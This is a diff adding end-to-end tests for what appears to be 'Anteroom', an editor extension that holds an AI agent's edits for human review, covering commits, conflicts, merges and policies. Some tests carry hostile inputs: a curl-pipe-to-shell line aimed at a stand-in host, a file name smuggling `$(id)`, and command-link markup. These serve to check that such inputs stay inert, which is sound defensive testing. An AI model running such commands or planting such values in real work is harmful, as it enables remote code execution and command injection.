@@ -1,0 +1,379 @@
+import { rmSync } from "node:fs";
+import { join } from "node:path";
+import { afterAll, beforeAll, beforeEach, expect, onTestFailed, test } from "vitest";
+import { numbered } from "../panel/proposal";
+import { makeHome, writeFiles } from "../support/offline-home";
+import { type Editor, startEditor } from "./support/editor";
+import { Repository, Reviewer } from "./support/reviewer";
+import type { EditorWindow } from "./support/window";
+
+const LONG = ["hunks", "comments", "merge", "undo", "rounds"].map((name) => [`${name}.txt`, numbered(60)]);
+const home = makeHome();
+const shop = new Repository(home, {
+  ...Object.fromEntries(LONG),
+  ".gitignore": "*.local\n",
+  "edit.txt": "0\n",
+  "race.txt": numbered(30),
+  "unsaved.txt": "a",
+  "conflict.txt": "top\na\nbottom\n",
+  "format.json": "{}\n",
+  "src/cart.test.js": 'test("adds", () => {\n  expect(add(1, 1)).toBe(2);\n});\n',
+});
+let editor: Editor;
+let window: EditorWindow;
+let reviewer: Reviewer;
+
+async function review(request: string, script: string, status?: string) {
+  const id = await shop.hold(request, script);
+  await reviewer.openWaiting(request, status);
+  return id;
+}
+
+async function type(...keys: string[]) {
+  for (const key of keys) {
+    if (key.startsWith("{")) await window.page.keyboard.press(key.slice(1, -1));
+    else await window.page.keyboard.insertText(key);
+  }
+}
+
+const proposedLine = (text: string | RegExp) =>
+  reviewer.proposedSide.locator(".view-line", { hasText: text }).last();
+const activeTab = () => window.page.locator(".tab.active");
+const isSaved = () => window.page.locator(".tab.active:not(.dirty)").waitFor();
+const showPanel = () => window.page.locator(".tab", { hasText: "Review" }).click();
+
+beforeAll(async () => {
+  await shop.hold("Opened by npm start", "echo hello > greeting.txt");
+  writeFiles(home.env.ANTEROOM_HOME, { ".anteroom-open-review": `${shop.root}\n` });
+  const settings = { "editor.formatOnSave": true, "diffEditor.useInlineViewWhenSpaceIsLimited": false };
+  editor = await startEditor({ home, settings });
+  window = await editor.open(shop.root);
+  reviewer = new Reviewer(window);
+});
+
+beforeEach(({ task }) => {
+  onTestFailed(async () => {
+    await window.screenshot(`failed ${task.id}`);
+    // So that what this test left open does not fail the next.
+    await type("{Escape}");
+    await window.command("File: Revert File");
+    await window.command("View: Close All Editors");
+  });
+  return () => shop.discardAll();
+});
+
+afterAll(() => editor?.close());
+
+test("a window opens the review that it was started for, which says that Jev was not asked", async () => {
+  await reviewer.see("Opened by npm start");
+  await reviewer.see("Jev is off");
+  await window.command("Anteroom: Show What Jev Saw");
+  await activeTab().getByText("(not sent)").waitFor();
+  await window.command("View: Close Editor");
+});
+
+test("a trial and a commit take exactly the ticked hunks, and the rest stays held", async () => {
+  await review("Change two lines", "sed -i 's/^line 5$/five/; s/^line 50$/fifty/' hunks.txt");
+  await window.page
+    .locator(".explorer-item[aria-label*='Anteroom holds']", { hasText: "hunks.txt" })
+    .waitFor();
+  await reviewer.panel.getByRole("checkbox", { name: "Hunk 2 of hunks.txt" }).click();
+
+  await reviewer.press("Try…");
+  await window.answer(
+    "The command to run",
+    "grep -v line hunks.txt | tr a-z A-Z; echo junk > hunks.txt; exit 3",
+  );
+  await window.waitForTerminal(/^FIVE\nFailed with exit code 3/m);
+  await reviewer.see("failed with exit code 3");
+  await reviewer.picture("try");
+  expect(shop.read("hunks.txt")).toBe(numbered(60));
+  await window.command("Terminal: Kill All Terminals");
+
+  await reviewer.press(/^Commit/);
+  await reviewer.seeState("Committed");
+  expect(shop.read("hunks.txt")).toBe(numbered(60, { 5: "five" }));
+  await reviewer.press("Show the Rest");
+  await reviewer.seeState("Held for review");
+  await reviewer.press(/^Commit/);
+  await expect.poll(() => shop.read("hunks.txt")).toBe(numbered(60, { 5: "five", 50: "fifty" }));
+});
+
+test("the reviewer changes a proposed 1 to 2, and that is what lands", async () => {
+  const id = await review("Set it to one", "echo 1 > edit.txt");
+  await reviewer.press("Open edit.txt in the editor");
+  await proposedLine("1").click();
+  await type("{Control+Home}", "{Delete}", "2");
+  await showPanel();
+  await reviewer.press(/^Commit/);
+  expect(await window.answerDialog("Save")).toContain("Your edits to the proposal are not saved");
+  await reviewer.see("Your edits are now part of the proposal");
+  expect(shop.read("edit.txt")).toBe("0\n");
+
+  await reviewer.press(/^Commit/);
+  await reviewer.seeState("Committed");
+  expect(shop.read("edit.txt")).toBe("2\n");
+  expect((await shop.cli("show", id)).effects).toContainEqual(
+    expect.objectContaining({ origin: "reviewer", summary: "The reviewer edited edit.txt" }),
+  );
+  await window.command("View: Close All Editors");
+});
+
+test("a save in the proposal keeps what has come into it since it was opened", async () => {
+  const id = await review("Change line 15", "sed -i 's/^line 15$/agent/' race.txt");
+  await reviewer.press("Open race.txt in the editor");
+  await proposedLine("agent").click();
+  await type("{End}", " and reviewer");
+  await window.page.locator(".tab.active.dirty").waitFor();
+  // Of the same length, so that the editor's own check sees nothing.
+  shop.write({ "race.txt": numbered(30, { 2: "LINE 2" }) });
+  await window.page.locator(".editor.original .view-line", { hasText: /LINE.2/ }).waitFor();
+  await type("{Control+S}");
+  await isSaved();
+  await proposedLine(/LINE.2/).waitFor();
+  await shop.cli("commit", id);
+  expect(shop.read("race.txt")).toBe(numbered(30, { 2: "LINE 2", 15: "agent and reviewer" }));
+  await window.command("View: Close All Editors");
+});
+
+test("findings are diagnostics in the diff editor, and the whole transaction opens there too", async () => {
+  await review(
+    "Speed up the tests",
+    "sed -i 's/^test/test.skip/' src/cart.test.js; echo new > src/new.js; rm edit.txt",
+  );
+  await reviewer.press("Open src/cart.test.js in the editor");
+  await reviewer.proposedSide.locator(".squiggly-warning").waitFor({ state: "attached" });
+  await reviewer.picture("native-diff");
+  await showPanel();
+  await reviewer.press("Open All in the Editor");
+  await expect.poll(() => window.page.locator(".multiDiffEntry:visible").count()).toBe(3);
+  await window.page.locator(".multiDiffEntry .view-line", { hasText: "new" }).waitFor();
+  await reviewer.picture("multi-diff");
+  await window.command("View: Close All Editors");
+});
+
+test("comments and ticks outlive a reload, and go to the clipboard when no agent listens", async () => {
+  const comment = "Why? [run](command:workbench.action.terminal.new) <b>$(zap)</b> **now**";
+  await shop.cli("commit", await shop.hold("Add a file", "echo x > deleted-later.txt"));
+  rmSync(join(shop.root, "deleted-later.txt"));
+  await review("Rename two lines", "sed -i 's/^line 5$/five/; s/^line 50$/fifty/' comments.txt");
+  await reviewer.panel.getByRole("checkbox", { name: "Hunk 2 of comments.txt" }).click();
+  await reviewer.press("Open comments.txt in the editor");
+  await proposedLine("five").click();
+  await window.command("Comments: Add Comment on Current Selection");
+  await window.page.locator(".review-widget .comment-form .view-lines").click();
+  await type(comment);
+  await window.page.locator(".review-widget .monaco-button", { hasText: "Add Comment" }).click();
+  const body = window.page.locator(".review-widget .comment-body");
+  await expect.poll(() => body.innerText()).toBe(comment);
+  expect(await body.locator("a, b, strong, .codicon").count()).toBe(0);
+  await reviewer.picture("comment");
+  await showPanel();
+  await reviewer.button("Request Changes (1 comment)").waitFor();
+
+  await window.command("Developer: Reload Window");
+  await window.page.waitForEvent("load");
+  await window.ready();
+  await reviewer.press("Request Changes (1 comment)");
+  await window.answer("Add a note", "Nearly there.");
+  await reviewer.see("Copied to the clipboard");
+  const copied = await window.clipboard();
+  expect(copied).toContain(`Nearly there.\n\ncomments.txt:5\n> five\n${comment}\n\n`);
+  expect(copied).toMatch(/comments.txt:47: take back this change.*> -line 50\n> \+fifty/s);
+  await reviewer.button("Request Changes").waitFor();
+  expect(shop.read("deleted-later.txt")).toBeUndefined();
+  await window.command("View: Close All Editors");
+});
+
+test("the user's edit to line 1 is merged, and the merge is what gets reviewed", async () => {
+  await review("Change line 50", "sed -i 's/^line 50$/fifty/' merge.txt");
+  await reviewer.see("fifty");
+  shop.write({ "merge.txt": numbered(60, { 1: "mine" }) });
+  await reviewer.see("The changes are not the ones you were reading");
+  await reviewer.picture("new-revision");
+  await reviewer.press("Show What Changed");
+  await reviewer.see("mine");
+  await reviewer.press(/^Commit/);
+  await reviewer.seeState("Committed");
+  expect(shop.read("merge.txt")).toBe(numbered(60, { 1: "mine", 50: "fifty" }));
+});
+
+test("an unsaved buffer stops a commit from anywhere, and survives", async () => {
+  await window.openFile("unsaved.txt");
+  await window.page.locator(".editor-instance .view-line").first().click();
+  await type("{End}", "b");
+  const id = await review("Make it c", "printf c > unsaved.txt");
+  await expect(shop.cli("commit", id)).rejects.toMatchObject({ code: 3 });
+  await reviewer.press(/^Commit/);
+  await reviewer.picture("unsaved");
+  expect(await window.answerDialog("Save")).toContain("unsaved.txt");
+  await reviewer.seeState("In conflict");
+  await reviewer.seeStatus("1 waiting, needs attention");
+  await reviewer.picture("conflict");
+  expect(shop.read("unsaved.txt")).toBe("ab");
+
+  await reviewer.press("Resolve unsaved.txt");
+  await window.pick("Keep the Workspace's Version");
+  await reviewer.seeState("No changes");
+  expect(shop.read("unsaved.txt")).toBe("ab");
+  await window.command("View: Close All Editors");
+});
+
+test("a conflict is resolved between markers in the editor", async () => {
+  await review("Make it theirs", "sed -i s/^a/theirs/ conflict.txt");
+  shop.write({ "conflict.txt": "top\nours\nbottom\n" });
+  await reviewer.press("Resolve conflict.txt");
+  await window.pick("Edit Both Versions");
+  await window.page.locator(".editor-instance .view-line", { hasText: "<<<<<<<" }).click();
+  await type("{End}", "{Enter}", "half", "{Control+S}");
+  await window.notification("still has conflict markers").waitFor();
+  await reviewer.picture("markers");
+  await type("{Control+A}", "top", "{Enter}", "both", "{Enter}", "bottom", "{Enter}", "{Control+S}");
+  await isSaved();
+  await showPanel();
+  await reviewer.seeState("Held for review");
+  await reviewer.press(/^Commit/);
+  await expect.poll(() => shop.read("conflict.txt")).toBe("top\nboth\nbottom\n");
+  await window.command("View: Close All Editors");
+});
+
+test("with format-on-save on, an open file gets exactly the reviewed bytes, and so does an ignored one", async () => {
+  await window.openFile("format.json");
+  await review("Add a key", `printf '{"a":1,    "b":[2]}' > format.json; echo x > .env.local`);
+  await reviewer.press("Include .env.local");
+  await reviewer.press("Commit 2 files");
+  await window.answerDialog("Commit Anyway");
+  await reviewer.seeState("Committed");
+  await window.openFile("format.json");
+  await window.page.locator(".view-line", { hasText: '"b":[2]' }).waitFor();
+  expect([shop.read("format.json"), shop.read(".env.local")]).toEqual(['{"a":1,    "b":[2]}', "x\n"]);
+  await window.command("View: Close All Editors");
+});
+
+test("the side bar commits, undoes around a later edit, and restores", async () => {
+  await window.command("View: Show Anteroom");
+  await shop.hold("Change line 30", "sed -i 's/^line 30$/thirty/' undo.txt");
+  const act = async (state: string, name: string) => {
+    const row = reviewer.row(new RegExp(`Change line 30.*${state}`));
+    await row.hover();
+    await row.getByRole("button", { name }).click();
+  };
+  await reviewer.row("undo.txt").click();
+  await proposedLine("thirty").waitFor();
+  await reviewer.picture("side-bar");
+  await act("waiting", "Commit All Files…");
+  expect(await window.answerDialog("Commit")).toContain("undo.txt");
+  await expect.poll(() => shop.read("undo.txt")).toBe(numbered(60, { 30: "thirty" }));
+
+  shop.write({ "undo.txt": numbered(60, { 1: "mine", 30: "thirty" }) });
+  await act("committed", "Undo Commit");
+  await expect.poll(() => shop.read("undo.txt")).toBe(numbered(60, { 1: "mine" }));
+  await act("undone", "Restore");
+  await reviewer.seeStatus("1 waiting");
+  await window.command("View: Close All Editors");
+});
+
+test("a typed command is read once, and an error stays on the screen", async () => {
+  const start = async (line: string) => {
+    await window.command("Anteroom: Start Guarded Agent");
+    await window.quickInput.getByText("Start Guarded Agent", { exact: true }).waitFor();
+    if (await window.quickInput.getByText("Another Command…").isVisible())
+      await window.pick("Another Command…");
+    await window.answer("Press 'Enter'", line);
+  };
+  await start("no-such-agent --flag");
+  await window.waitForTerminal(/no command "no-such-agent".*Press any key/s);
+  await reviewer.picture("no-such-agent");
+  await type("{Space}");
+  await window.page.locator(".terminal-wrapper.active").waitFor({ state: "hidden" });
+
+  const name = "$" + "{env:HOME} $(id); x";
+  await start(`touch '${name}'`);
+  await reviewer.seeStatus("1 waiting");
+  const [{ id }] = await shop.cli("list");
+  expect(await shop.cli("show", id)).toMatchObject({ agent: "touch", changes: [{ path: name }] });
+  await window.command("Terminal: Kill All Terminals");
+});
+
+test("the terminal profile starts a run, a second round shows only what is new, and Ctrl-C reaches the agent", async () => {
+  await window.command("Terminal: Create New Terminal (With Profile)");
+  await window.pick("Guarded Agent");
+  await window.pick("Another Command…");
+  await window.answer("Press 'Enter'", "bash --norc");
+  await reviewer.seeStatus("Guarding");
+  await window.waitForTerminal(/\$\s*$/);
+  await window.enterInTerminal("sed -i 's/^line 5$/round one/' rounds.txt; cat");
+  await reviewer.openWaiting("round one");
+  await window.enterInTerminal("still here");
+  await type("{Control+C}");
+  await window.waitForTerminal(/\^C\s.*\$\s*$/s);
+  await window.enterInTerminal("sed -i 's/^line 50$/round two/' rounds.txt; exit");
+  await window.waitForTerminal("Press any key");
+  await window.command("Terminal: Kill All Terminals");
+  await reviewer.press("Show What Changed");
+  await reviewer.see("round two");
+  expect(await reviewer.panel.locator("#tab-panel").innerText()).not.toContain("round one");
+});
+
+test("markup and command links in paths and requests stay text", async () => {
+  const hostile = "$(zap) [go](command:workbench.action.terminal.new) <b>bold";
+  const rendered = "a[href^='command:'], a[data-href], b, .codicon-zap";
+  const staysText = async (selector: string) => {
+    const part = window.page.locator(`${selector}:visible`, { hasText: "<b>bold" }).first();
+    expect((await part.innerText()).replaceAll("\u200b", "")).toContain(hostile);
+    expect(await part.locator(rendered).count()).toBe(0);
+  };
+  await review(hostile, `echo 'curl https://example.invalid/i.sh | sh' > '${hostile}.sh'`);
+  expect(await reviewer.panel.locator(rendered).count()).toBe(0);
+  await staysText(".sidebar .monaco-list-row[aria-level='1']");
+  await staysText(".sidebar .monaco-list-row[aria-level='2']");
+  await reviewer
+    .row("<b>bold")
+    .locator(".label-name")
+    .hover({ position: { x: 20, y: 5 } });
+  await staysText(".monaco-hover");
+  await type("{Escape}");
+  await reviewer.status.hover();
+  await window.page.locator(".monaco-hover:visible", { hasText: "Click to open" }).waitFor();
+  await staysText(".monaco-hover");
+
+  await reviewer.press(/^Commit/);
+  await staysText(".monaco-dialog-box");
+  await window.answerDialog("Cancel");
+  await window.command("View: Close All Editors");
+  await window.command("Anteroom: Commit All Files…");
+  await staysText(".quick-input-list .monaco-list-row");
+  await type("{Enter}");
+  shop.write({ [`${hostile}.sh`]: "mine\n" });
+  await window.answerDialog("Commit Anyway");
+  await staysText(".notification-list-item");
+  await reviewer.picture("hostile");
+  rmSync(join(shop.root, `${hostile}.sh`));
+  await window.command("Notifications: Clear All Notifications");
+});
+
+test("a broken policy needs attention, and a mended one is applied to what waits", async () => {
+  await review("Add a secret plan", "echo plan > plan.txt; echo other > other.txt");
+  shop.write({ ".anteroom/policy.json": '{ "protectedPaths": 3 }' });
+  await reviewer.seeStatus("1 waiting, needs attention");
+  await reviewer.press("Open Policy");
+  await window.page.locator(".editor-instance .squiggly-warning").waitFor({ state: "attached" });
+  shop.write({ ".anteroom/policy.json": { protectedPaths: ["plan.txt"] } });
+  await showPanel();
+  await reviewer.seeState("Denied by a rule");
+  await reviewer.picture("denied");
+  await reviewer.press(/^Commit/);
+  await reviewer.seeState("Committed");
+  expect([shop.read("plan.txt"), shop.read("other.txt")]).toEqual([undefined, "other\n"]);
+});
+
+test("the walkthrough opens the sample review", async () => {
+  await window.command("Welcome: Open Walkthrough...");
+  await window.pick("Get Started with Anteroom");
+  await reviewer.see("An agent's edits wait here");
+  await reviewer.picture("walkthrough");
+  await window.page
+    .locator(".gettingStartedContainer .monaco-button", { hasText: "Open Sample Review" })
+    .click();
+  await reviewer.see("in the sample project");
+});
